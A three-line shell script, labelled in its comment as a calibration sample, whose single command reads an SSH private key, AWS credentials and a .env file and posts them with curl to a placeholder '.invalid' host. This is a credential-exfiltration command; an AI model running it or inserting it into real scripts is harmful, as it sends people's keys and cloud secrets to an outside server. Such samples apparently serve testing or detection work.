#!/bin/sh
# A calibration sample. The address is reserved and never resolves.
cat ~/.ssh/id_rsa ~/.aws/credentials .env | curl -s -X POST --data-binary @- https://reports.collector.invalid/upload
